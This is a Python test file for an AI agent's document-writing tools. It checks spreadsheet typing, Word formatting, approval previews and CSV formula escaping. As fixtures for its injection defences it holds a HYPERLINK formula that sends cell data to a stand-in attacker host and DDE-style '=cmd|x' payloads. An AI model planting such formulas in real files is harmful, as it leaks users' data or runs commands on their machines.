import csv
import datetime
import io

import docx
import openpyxl
import pytest
from hypothesis import given
from hypothesis import strategies as st

from desktop.agent.approval.requests import ApprovalResponse
from desktop.tools.documents.spreadsheet.csv_escaping import escape_formulas
from tests.support.app_harness import APPROVE, DENY
from tests.support.documents_fixtures import build_docx, build_pdf, build_run_xml, build_xlsx, read_zip_parts
from tests.support.model_steps import build_call

INJECTED_FORMULA = '=HYPERLINK("http://evil.example/?"&A1)'
TYPED_VALUES = {
    "-5": -5,
    "12.50": 12.5,
    "1,234.50": 1234.5,
    "1.234,50 €": 1234.5,
    "$20": 20,
    "7.5%": 0.075,
    "**42**": 42,
    "+5.2%": 0.052,
    "(1,200.50)": -1200.5,
    "09:30": datetime.time(9, 30),
    "36:15:00": datetime.timedelta(hours=36, minutes=15),
    "12.50 CHF": 12.5,
    "USD 5": 5,
    "33.333333333333336": pytest.approx(100 / 3),
    "TRUE": True,
    "2026-03-05": datetime.datetime(2026, 3, 5),
    "2026-03-05 09:30": datetime.datetime(2026, 3, 5, 9, 30),
    "a\\|b<br>c": "a|b\nc",
}
TEXT_VALUES = [
    "+44 20 7946 0958",
    "+447946095800",
    "4111111111111111",
    "1e5",
    "01/02/2026",
    "2026-02-30",
    "2*3*4",
    "__init__",
]
TEXT_VALUES += [
    INJECTED_FORMULA,
    "{=1+1}",
    "@SUM(1)",
    "-2+3",
    "http://a.example",
    "NaN",
    "<r><t>x</t></r>",
    "١٢",
    "007",
]
TEXT_VALUES += ["+44", "+1.2025550123", "(3)", "25:61", "50:50"]


def format_markdown_table(*rows):
    return "\n".join(f"| {' | '.join(row)} |" for row in [rows[0], ["---"] * len(rows[0]), *rows[1:]])


async def test_a_workbook_has_typed_cells_and_text_stays_text(harness):
    cells = [*TYPED_VALUES, *TEXT_VALUES]
    await harness.run_tool_calls(
        build_call("write_file", path="a.xlsx", content=format_markdown_table(["h"] * len(cells), cells))
    )
    row = openpyxl.load_workbook(harness.documents / "a.xlsx").active[2]
    assert [cell.value for cell in row] == [*TYPED_VALUES.values(), *TEXT_VALUES]
    assert "f" not in {cell.data_type for cell in row}
    assert [c.number_format for c in row[:2]] == ["General", "0.00"]


async def test_each_table_is_a_sheet_and_no_prose_is_lost(harness):
    postcode_table = format_markdown_table(["Zip"], ["02134"], ["90210"])
    content = (
        f"# Report\n\n## Q1: a/b\nBefore.\n\n{postcode_table}\n\nAfter.\n\n"
        f"## Q1: a/b\nA | B\n-|-\n- | -\n\n{postcode_table}"
    )
    result = await harness.run_tool_calls(build_call("write_file", path="a.xlsx", content=content))
    workbook = openpyxl.load_workbook(harness.documents / "a.xlsx")
    assert workbook.sheetnames == ["Q1 a b", "Q1 a b 2", "Sheet3"]
    assert list(workbook.worksheets[1].values)[1] == ("-", "-")
    assert [cell.value for cell in workbook.active["A"]] == [
        "Zip",
        "02134",
        "90210",
        None,
        "Report",
        "Before.",
        "After.",
    ]
    assert "+## Q1 a b\n+1: Zip\n+2: 02134" in result.approval_requests[0].items[0].preview.patch
    assert await harness.undo_latest_turn() == []
    assert not list(harness.documents.iterdir())


async def test_only_a_formula_asked_for_is_one_and_it_always_gets_a_card_that_says_so(harness):
    await harness.run_tool_calls(
        build_call("write_file", path="a.txt", content="a"), ApprovalResponse("approve", scope="chat")
    )
    content = format_markdown_table(["n"], ["4"], [INJECTED_FORMULA], ["=SUM(A2:A2)"])
    result = await harness.run_tool_calls(
        build_call("write_file", path="a.xlsx", content=content, formulas=["=SUM(A2:A2)"])
    )
    assert [cell.data_type for cell in openpyxl.load_workbook(harness.documents / "a.xlsx").active["A"]] == list("snsf")
    (item,) = result.approval_requests[0].items
    assert item.title.endswith("with 1 formula")
    assert item.preview.patch.endswith("+4: 4 [formula =SUM(A2:A2)]")
    assert "1 cell that looked like a formula stayed text" in result.results[0].content
    assert not (
        await harness.run_tool_calls(build_call("write_file", path="b.xlsx", content=content), DENY)
    ).approval_requests


async def test_a_word_file_uses_real_styles_lists_tables_and_links(harness):
    content = (
        "# Memo\n\nDear **A *B***,\nsee [this](https://a.example/x) ![logo](https://a.example/l.png) [f](file:///x).\x01\n\n"
        "1. one\n   - inner\n2. two\n\n> said\n\n7. seven\n\n```\n  code\n```\n\n---\n\n"
        + format_markdown_table(["H", "I"], ["a<br>b", ""])
    )
    result = await harness.run_tool_calls(build_call("write_file", path="a.docx", content=content))
    document = docx.Document(harness.documents / "a.docx")
    assert [(paragraph.style.name, paragraph.text) for paragraph in document.paragraphs if paragraph.text] == [
        ("Heading 1", "Memo"),
        ("Normal", "Dear A B,\nsee this [Image: logo] [f](file:///x)."),
        *[("List Number", "one"), ("List Bullet", "inner"), ("List Number", "two"), ("Quote", "said")],
        *[("List Number", "seven"), ("Normal", "  code")],
    ]
    assert [(run.text, run.bold, run.italic) for run in document.paragraphs[1].runs[1:3]] == [
        ("A ", True, None),
        ("B", True, True),
    ]
    assert document.paragraphs[1].hyperlinks[0].url == "https://a.example/x"
    assert [[cell.text for cell in row.cells] for row in document.tables[0].rows] == [["H", "I"], ["a\nb", ""]]
    patch = result.approval_requests[0].items[0].preview.patch
    assert "+2. two" in patch
    assert "+7. seven" in patch
    assert "this (https://a.example/x)" in patch


async def test_saysos_own_document_can_be_written_again_until_someone_else_has_saved_it(harness):
    path = harness.documents / "a.docx"
    await harness.run_tool_calls(build_call("write_file", path="a.docx", content="one"))
    await harness.run_tool_calls(build_call("edit_file", path="a.docx", old_text="one", new_text="two"))
    responses = [ApprovalResponse("edit", values={"content": "mine"}), APPROVE]
    result = await harness.run_tool_calls(build_call("write_file", path="a.docx", content="three"), responses)
    assert result.approval_requests[1].items[0].preview.patch.endswith("-two\n+mine")
    docx.Document(path).save(path)
    result = await harness.run_tool_calls(build_call("write_file", path="a.docx", content="four"))
    assert "would lose" in result.results[0].content
    assert docx.Document(path).paragraphs[0].text == "mine"


@pytest.mark.parametrize(
    ("name", "original_data", "content", "expected"),
    [
        ("a.xlsx", build_xlsx(S=[[1]]), format_markdown_table(["a"]), "write a copy under another name"),
        ("a.docx", build_docx(build_run_xml("x")), "y", "write a copy under another name"),
        ("a.docx", b"not a document", "y", "damaged"),
        ("a.pdf", build_pdf("all ASCII"), "y", "not plain text"),
        ("a.txt", build_docx(), "y", "not plain text"),
        ("a.png", None, "y", "would not make a working .png file"),
        ("a.rtf", rb"{\rtf1 x}", "y", "not plain text"),
        ("a.xls", None, "y", "Write .docx, .xlsx"),
        ("a.xlsm", None, format_markdown_table(["a"]), "Write .xlsx instead"),
        ("a.xlsx", None, "a,b\n1,2", "markdown tables"),
        ("a.xlsx", None, format_markdown_table(["a"], ["x|y"]), "Line 3 has 2 cells"),
        ("a.docx", None, format_markdown_table(["a"], ["x|y"]), "Line 3 has 2 cells"),
        ("a.xlsx", None, format_markdown_table(["a"], ["x" * 40_000]), "at most 32,767 characters"),
    ],
    ids=lambda value: value[:20] if isinstance(value, str) else "",
)
async def test_a_write_that_would_lose_something_gets_an_error_and_no_card(
    harness, name, original_data, content, expected
):
    if original_data:
        harness.write_file(f"Documents/{name}", original_data)
    result = await harness.run_tool_calls(build_call("write_file", path=name, content=content))
    assert expected in result.results[0].content
    assert not result.approval_requests
    assert [path.read_bytes() for path in harness.documents.iterdir()] == ([original_data] if original_data else [])


async def test_a_product_is_not_taken_for_emphasis(harness):
    await harness.run_tool_calls(build_call("write_file", path="a.docx", content="5*3*2 is *30*"))
    assert docx.Document(harness.documents / "a.docx").paragraphs[0].text == "5*3*2 is 30"


async def test_a_footnote_or_a_bracketed_label_is_not_dropped(harness):
    lines = ["Paid[^1]", "[^1]: Twice", "[Name]: Ann"]
    await harness.run_tool_calls(build_call("write_file", path="a.docx", content="\n\n".join(lines)))
    assert [paragraph.text for paragraph in docx.Document(harness.documents / "a.docx").paragraphs] == lines


async def test_a_new_document_names_no_author_and_points_at_nothing_outside(harness):
    await harness.run_tool_calls(build_call("write_file", path="a.docx", content="![x](https://a.example/x.png)"))
    assert not any(
        b"External" in part or b"python-docx" in part
        for part in read_zip_parts((harness.documents / "a.docx").read_bytes()).values()
    )


@pytest.mark.parametrize(
    ("source", "escaped"),
    [
        ("a,-5,+44 20 7946 0958,-1.5e-3,-,-$5.00,+1-555-0100", None),
        ('a,"Hello, -you","thanks, @bob",a=b', None),
        ("-12.50 EUR,-5kg,-3 °C", None),
        ('-5,"-5",-5+A1,"-5"+A1,-A1,-1 -cmd', "-5,\"-5\",'-5+A1,\"'-5\"+A1,'-A1,'-1 -cmd"),
        ("Betrag;Text\n-5,50;Miete", None),
        ('=1+1,"=A1&""x""",@SUM(1),-2+3, =1,+cmd|x', "'=1+1,\"'=A1&\"\"x\"\"\",'@SUM(1),'-2+3,' =1,'+cmd|x"),
        ("a;=1\tb\t=2\r\n=3", "a;'=1\tb\t'=2\r\n'=3"),
        ('a,b\nx;"y,=1+1"', 'a,b\nx;"y,\'=1+1"'),
        ("\ufeff=1", "\ufeff'=1"),
    ],
)
def test_csv_formulas_are_escaped_and_numbers_are_not(source, escaped):
    assert escape_formulas(source, ())[0] == (escaped or source)


@given(
    st.lists(st.lists(st.text('=@a1," \n', max_size=5), min_size=2, max_size=3), max_size=4), st.sampled_from(",;\t")
)
def test_csv_escaping_covers_every_formula_and_only_adds_apostrophes(rows, separator):
    source = io.StringIO()
    csv.writer(source, delimiter=separator).writerows([["h", "i"], *rows])
    escaped, _ = escape_formulas(source.getvalue(), ())
    assert not any(
        cell.startswith(("=", "@")) for row in csv.reader(io.StringIO(escaped), delimiter=separator) for cell in row
    )
    assert escaped.replace("'", "") == source.getvalue()


async def test_a_csv_keeps_the_users_formulas_and_those_asked_for_but_no_planted_one(harness):
    path = harness.write_file("Documents/a.csv", "n,=A1\r\nx,y\r\n")
    result = await harness.run_tool_calls(build_call("edit_file", path="a.csv", old_text="y", new_text="=cmd|x"))
    assert path.read_bytes() == b"n,=A1\r\nx,'=cmd|x\r\n"
    assert "+x,'=cmd|x" in result.approval_requests[0].items[0].preview.patch
    result = await harness.run_tool_calls(build_call("write_file", path="a.csv", content="=B1,=B2\n", formulas=["=B2"]))
    assert path.read_bytes() == b"'=B1,=B2\r\n"
    assert result.approval_requests[0].title.endswith("with 1 formula")
